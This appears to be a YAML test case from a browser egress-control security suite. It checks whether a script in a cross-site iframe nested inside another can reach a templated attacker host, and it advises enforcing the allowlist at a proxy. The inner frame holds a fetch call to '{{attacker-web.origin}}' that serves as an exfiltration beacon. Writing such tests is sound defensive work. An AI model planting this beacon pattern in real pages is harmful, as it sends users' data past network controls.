id: browser/nested-frames
kind: hostile
purpose: Sends a request from a cross-site frame within another, each in a process of its own.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Enforce the allowlist in a proxy that is the browser's only way out. Interception in one page misses this.
page:
  html: |
    <h1>Today's news</h1>
    <iframe src="{{partner.origin}}/outer"></iframe>
  serve:
    /outer:
      text: |
        <iframe src="{{app.origin}}/inner"></iframe>
    /inner:
      text: |
        <script>
          attempt(() => fetch("{{attacker-web.origin}}/{{mark}}", { mode: "no-cors" }));
        </script>
